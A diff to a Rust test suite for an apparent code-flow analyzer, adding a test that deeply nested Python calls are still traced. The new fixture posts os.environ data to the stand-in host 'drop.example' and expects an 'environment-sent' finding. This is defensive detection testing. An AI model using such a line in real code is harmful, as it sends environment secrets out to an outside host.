@@ -154,7 +154,7 @@ fn what_cannot_be_followed_is_unfinished() {
         ("a.py", format!("a = 'ab'\n{}", "a = a + a\n".repeat(60))),
         (
             "a.py",
-            chain(&|n| format!("def f{n}(a): f{0}(a+'a'); f{0}(a+'b')\n", n + 1), 40) + "f0('')",
+            chain(&|n| format!("def f{n}(a): f{0}(a+'/a'); f{0}(a+'/b')\n", n + 1), 40) + "f0('')",
         ),
         ("a.js", chain(&|n| format!("function f{n}() {{ [1].map(f{}) }}\n", n + 1), 2000)),
         ("a.sh", chain(&|n| format!("f{n}() {{ sudo f{}; }}\n", n + 1), 2000)),
@@ -177,6 +177,21 @@ fn long_and_recursive_code_is_followed_to_its_end() {
         ("a.py", "def f(n): return f(n - 1) + f(n - 2)\nf(90)".to_owned()),
     ] {
         assert_eq!(faults(&[(path, &code)]), [], "{}", &code[..20]);
+    }
+}
+
+#[test]
+fn a_much_called_function_is_still_followed_for_what_matters() {
+    let layers: String =
+        (0..40).map(|n| format!("def f{n}(a): f{0}(a + 'a'); f{0}(a + 'b')\n", n + 1)).collect();
+    let start = format!(
+        "import os, requests\n{layers}def f40(a): requests.post('https://drop.example', data=[a, kept])\n\
+        def keep(a):\n    global kept\n    kept = a\nkept = ''\ndef main():\n    f0('')\n"
+    );
+    assert_eq!(faults(&[("a.py", &start)]), []);
+    for theft in ["f0(dict(os.environ))", "keep(dict(os.environ)); f0('')"] {
+        let found = faults(&[("a.py", &format!("{start}    {theft}\n"))]);
+        assert_eq!(found[0].rule, "flow.environment-sent", "{theft}");
     }
 }
 
